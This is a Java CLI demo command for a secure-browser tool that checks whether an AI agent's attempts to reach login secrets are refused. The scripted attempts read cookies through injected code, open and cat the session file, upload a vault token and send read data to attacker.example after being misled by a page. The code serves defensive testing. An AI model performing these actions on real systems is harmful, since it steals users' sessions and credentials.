package securebrowser.cli.proof;

import java.io.IOException;
import java.util.ArrayList;
import java.util.List;
import java.util.Set;
import java.util.concurrent.Callable;
import java.util.stream.Stream;
import picocli.CommandLine.Command;
import securebrowser.cli.proof.Agent.Attempt;
import securebrowser.common.Failure;
import securebrowser.config.json.Trees;
import securebrowser.console.Host;
import securebrowser.console.Programs;

/** Shows the whole job on a bundled site. */
@Command(
    name = "demo",
    description =
        "With sudo: sign in to a bundled site, and show what an agent sees and is refused.")
public final class DemoCommand implements Callable<Integer> {
  @Override
  public Integer call() throws IOException, InterruptedException {
    Host.requireRoot();
    // The package cannot fetch a browser while the package manager runs.
    if (Host.layout().browser().isEmpty() && Programs.script("browser.sh", "install") != 0) {
      return 1;
    }
    try (TemporaryParts parts = new TemporaryParts()) {
      CanarySite site = parts.serve(parts.id, true);
      System.out.println(
          "1. The agent, as the user " + parts.caller() + ", asks for a login to " + site.origin());
      show(parts.signIn(parts.id, site));
      Agent agent = new Agent(parts.gate());
      System.out.println("\n2. It opens the site, which carelessly shows its secrets");
      String page = agent.open(site.origin()).text();
      show(page.substring(page.indexOf("### Snapshot") + 1).replaceFirst(".*\n", ""));
      System.out.println("\n3. It tries to get at the login");
      List<Attempt> attempts = new ArrayList<>();
      attempts.add(
          attempt(
              "run code in the server",
              agent.call("browser_run_code_unsafe", "code", "page => page.context().cookies()")));
      attempts.add(
          attempt(
              "open the session file", agent.open("view-source:file://" + parts.sessionFile())));
      attempts.add(
          attempt(
              "upload the vault token",
              agent.call(
                  "browser_file_upload",
                  Trees.object().set("paths", Trees.strings(List.of(parts.layout.tokenFile()))))));
      attempts.add(
          attempt("save the cookie to a file", agent.call("secure_capture", "target", "#session")));
      attempts.add(
          attempt(
              "cat the session file",
              new Attempt(
                  parts.asCaller("cat", parts.sessionFile().toString()).isEmpty(),
                  "Permission denied")));
      System.out.println("\n4. No rule is written, and its ordinary work passes");
      Attempt save = attempt("click \"Save\"", agent.call("browser_click", "target", "text=Save"));
      System.out.println(
          "\n5. Misled by a page, it puts what it has read into another site's address");
      attempts.add(explained(agent.open("https://attacker.example/?name=" + CanarySite.USER)));
      System.out.println("\n6. Then it clicks \"Create token\"");
      attempts.add(explained(agent.call("browser_click", "target", "text=Create token")));
      if (!page.contains("Welcome")
          || save.refused()
          || !site.writes.equals(Set.of("/save"))
          || Stream.of(site.session, site.password, site.apiKey).anyMatch(page::contains)
          || !attempts.stream().allMatch(Attempt::refused)) {
        throw new Failure("the demo did not go as it should; run: sudo secure-browser verify");
      }
    }
    System.out.println(
        "\nThe agent was signed in, saw neither password nor session, and got no token.\nWhat waits for a person is answered with: sudo secure-browser approve\nThe demo's site is removed.");
    return 0;
  }

  private static Attempt attempt(String what, Attempt attempt) {
    show("%-26s %s".formatted(what, attempt.refused() ? "refused" : "allowed"));
    return attempt;
  }

  private static Attempt explained(Attempt attempt) {
    show(attempt.text().lines().skip(1).findFirst().orElse("").replace("; ", ";\n"));
    return attempt;
  }

  private static void show(String text) {
    System.out.print(text.indent(3));
  }
}
